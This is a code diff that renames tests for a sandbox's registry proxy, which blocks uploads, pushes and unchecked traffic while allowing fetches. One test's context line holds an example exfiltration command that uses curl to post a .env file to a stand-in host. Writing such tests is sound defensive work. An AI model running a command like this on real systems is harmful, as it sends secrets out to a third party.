@@ -77,7 +77,7 @@ def serve_registry(outside, url, *hosts, flags=(), env=None):
 
 @pytest.mark.parametrize("secret", [False, True])
 @pytest.mark.parametrize("scheme", ["http", pytest.param("https", marks=pytest.mark.core)])
-def test_no_upload_passes_by_any_route(outside, scheme, secret):
+def test_uploads_are_blocked_on_every_route(outside, scheme, secret):
     web = outside.web({"/up": b"", "/down": b"", f"/npm{AUDIT}": b"{}"}, tls=scheme == "https")
     name = web.at("api.test")
     server = serve_registry(
@@ -110,7 +110,7 @@ def test_no_upload_passes_by_any_route(outside, scheme, secret):
         web.requests.clear()
 
 
-def test_a_refusal_is_in_the_result_and_the_log_and_its_remedy_works(outside):
+def test_refusal_is_reported_and_logged_and_its_remedy_works(outside):
     web = outside.web({"/up": b"stored"}, tls=True)
     name = web.at("api.test")
     upload = f"echo LOOT >.env; curl -sf --data-binary @.env 'https://{name}/up?LOOT'"
@@ -150,7 +150,7 @@ for route in ('tunnel', 'direct'):
     assert [each for each in tcp.received if each] == messages * 2
 
 
-def test_the_registry_cannot_open_a_way_for_unchecked_bytes(outside):
+def test_registry_cannot_switch_to_unchecked_traffic(outside):
     """It switches protocols though the offer was dropped, or answers without reading a body."""
     finished, heard = threading.Semaphore(0), []
 
@@ -174,7 +174,7 @@ def test_the_registry_cannot_open_a_way_for_unchecked_bytes(outside):
     assert heard == [b"", b""]
 
 
-def test_no_other_rule_widens_a_registry_by_accident(outside):
+def test_other_rules_do_not_allow_uploads_to_a_registry(outside):
     web = outside.web({"/": b"served"}, tls=True)
     name, address = web.at("api.test"), web.at(outside.address)
 
@@ -237,7 +237,7 @@ def test_a_registry_with_an_unknown_certificate_is_not_trusted(outside):
 
 @pytest.mark.usefixtures("runs_images")
 @pytest.mark.needs("host")
-def test_an_image_with_no_authorities_gets_the_hosts(host, outside):
+def test_image_without_ca_certificates_gets_the_hosts(host, outside):
     """$SSL_CERT_FILE replaces the roots that pip and others carry, so it must have public ones."""
     import_archive(host, saved(["tiny"], {"etc/motd": b""}))
     server = serve_registry(outside, "https://api.test/", "other.test", env={"SSL_CERT_FILE": ""})
@@ -292,7 +292,7 @@ def test_git_fetches_but_cannot_push(outside):
 @pytest.mark.parametrize(
     "token", ["q7RkX2mPz9VbN4wT", "0f8fad5bd9cb469fa16570867728950e", "canary"]
 )
-def test_a_token_in_a_registrys_path_stays_outside_and_still_works(outside, token):
+def test_token_in_registry_path_works_without_entering_the_sandbox(outside, token):
     web = outside.web({}, tls=True)
     name = web.at("api.test")
     url = f"https://{name}/{token}/team"
